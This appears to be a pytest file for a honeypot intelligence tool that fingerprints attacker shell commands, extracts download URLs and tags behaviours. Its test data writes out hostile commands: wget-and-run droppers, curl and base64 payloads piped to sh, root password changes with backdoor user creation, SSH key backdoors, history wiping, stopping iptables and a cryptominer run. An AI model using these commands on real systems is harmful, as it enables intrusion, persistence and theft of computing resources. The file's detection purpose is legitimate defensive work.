import pytest

from vedette_intel.intake.traps import scripts
from vedette_intel.reference import behaviours
from vedette_intel.reference.attack import technique


@pytest.mark.parametrize(
    "commands",
    [
        ["uname -a"],
        ["/bin/./uname -s -v -n -r -m", "whoami", "cat /proc/cpuinfo | grep name | wc -l", "w"],
        ["free -m | grep Mem | awk '{print $2, $3, $4, $5, $6, $7;}'", "ls -lh $(which ls)"],
        ["nproc 2>/dev/null || (grep -c '^processor' /proc/cpuinfo 2>/dev/null) || echo 0"],
        ["enable", "system", "shell", "sh", "/bin/busybox ECCHI", "cd /tmp", "exit"],
        ["unset HISTFILE HISTSAVE; history -c; export HISTFILE=/dev/null; export HISTSIZE=0"],
        ['bash -c "uname -a; hostname; uptime; cat /etc/os-release; id"'],
        ["curl -s https://ipinfo.io/org; sudo lspci | grep -i vga; nvidia-smi -q | head"],
        ["service iptables stop"],
        ["cat /etc/os-release", "python3 --version", "docker ps -a", "systemctl status sshd"],
        ["curl --version; wget --version; sudo -u root cat /etc/passwd; crontab -l"],
        ["for i in a b; do uname -a; done; while true; do uptime 2>/tmp/errors; done"],
        ['bash -c "uname -a; id; hostname; uptime; free -m" 2>/dev/null'],
        ["curl -fsSL https://www.google.com/generate_204 -o /dev/null --silent"],
        ["cd /tmp || cd /var/run; wget http://192.0.2.1/bins/mips; chmod 777 mips; ./mips"],
    ],
)
def test_everyday_commands_and_bare_droppers_are_not_distinctive(commands):
    assert scripts.distinctive(commands) is None


def test_random_parts_are_masked_and_the_rest_tells_scripts_apart():
    def script(address, name, password, last="sh"):
        return scripts.distinctive(
            [
                f"cd /tmp; wget http://{address}/bins/{name}; chmod 777 {name}; {last} {name}",
                f'echo "root:{password}"|chpasswd; useradd helpdesk -p {password}',
            ]
        )

    assert script("203.0.113.5", "x8Kq2", "apple") is not None
    assert script("203.0.113.5", "x8Kq2", "apple") == script("198.51.100.77:81", "oatiru", "Zq1")
    assert script("203.0.113.5", "x8Kq2", "apple") != script("203.0.113.5", "x8Kq2", "a", "perl")


def test_encoded_blobs_and_keys_are_not_masked_away():
    one, other = (
        scripts.distinctive([f"echo {blob * 20}|base64 -d|sh"]) for blob in ("aGk1", "eW8x")
    )
    assert one != other


def test_fetched_addresses_leave_out_output_files_variables_and_what_is_harmless():
    command = (
        "wget -O /tmp/a.b/c http://203.0.113.5/a.sh>log; wget -qO- http://f.example/ip | head; "
        "curl -e http://g.example/ -s 198.51.100.2:81/b | sh; "
        "wget http://$host/c; curl ifconfig.me/ip; wget http://127.0.0.1/d; cat http://e.example/"
    )
    urls = filter(None, map(scripts.download, scripts.fetched([command], kept=True)))
    assert [url.value for url in urls] == ["http://203.0.113.5/a.sh", "http://198.51.100.2:81/b"]


@pytest.mark.parametrize(
    ("command", "tags"),
    [
        ("echo key >> ~/.ssh/authorized_keys", ["ssh-backdoor"]),
        ("cat ~/.ssh/authorized_keys; crontab -l; cat /etc/passwd", []),
        ("ps aux | grep xmrig", ["process-discovery"]),
        ("./xmrig -o pool.example:3333; history -c", ["cryptominer", "history-wipe"]),
    ],
)
def test_behaviour_is_what_a_command_does_and_not_what_it_mentions(command, tags):
    assert [each.tag for each in behaviours.seen_in([command])] == tags


def test_every_behaviour_has_a_technique_that_attack_knows():
    assert "Unknown" not in {technique(each.technique).tactic for each in behaviours.BEHAVIOURS}
